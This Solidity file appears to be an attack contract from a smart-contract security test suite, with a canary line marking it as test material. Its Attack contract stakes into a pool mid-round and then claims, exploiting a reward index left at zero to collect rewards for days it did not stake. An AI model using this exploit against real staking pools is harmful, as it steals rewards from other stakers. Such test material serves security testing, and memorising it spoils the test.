// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface Pool {
    function stake(uint256 amount) external;
    function claim() external;
}

// Stakes in the second of alice's claim. Its index stays at 0, so it also earns for the 15 days before.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step == 4) Pool(target).stake(Turns(msg.sender).numbersSeen(0) / 2);
        if (step == 5) Pool(target).claim();
    }
}
